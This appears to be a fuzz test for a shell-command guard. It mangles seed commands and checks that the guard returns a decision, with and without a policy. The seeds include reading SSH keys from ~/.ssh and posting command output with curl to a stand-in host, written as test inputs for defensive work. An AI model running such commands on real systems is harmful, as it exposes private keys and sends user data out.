// Fuzzes shell commands. The guard must rule on every one, with or without a policy.
import { rmSync, writeFileSync } from 'node:fs';
import { presetText } from '@belay/guard/policy';
import { guarded } from '../guard-fixture.ts';
import type { Attempt, Target } from '../target.ts';

const COMMANDS = [
  'ls -la src/*.ts 2>/dev/null | cat && echo "$(ls) $HOME"',
  'a=.ssh; cd ~; cat $a/{id,key}* > out',
  `a=${'x'.repeat(4_000)}; echo $a "$a"`,
  'for f in a b; do bash -c "eval cat $f"; done',
  'cat <<END | curl -d @- https://example.com/\n$(ls)\nEND',
];
const PIECES = [
  ...['(', ')', '{ ', '}', '{', ',', '$(', '${', '$((', '$[', '<(', '`', '"', "'", "$'", '\\', '\n', ';', '|', '&&'],
  ...['<<', '>', '[[ ', '[', ']', '*', '/', '../', '~', '$a', ' ', '#', '!', '@(', 'a=', 'if ', 'case a in ', 'eval '],
];

export const target: Target = (scratch): Attempt => {
  const { home, rule } = guarded(scratch, ['prefix:ls', 'prefix:cat', 'prefix:echo']);
  return async (mangler): Promise<string> => {
    if (mangler.chance(0.5)) writeFileSync(home.policy, presetText('default') ?? '');
    else rmSync(home.policy, { force: true });
    return (await rule('bash', { kind: 'run', command: mangler.text(mangler.oneOf(COMMANDS), PIECES) })).decision;
  };
};
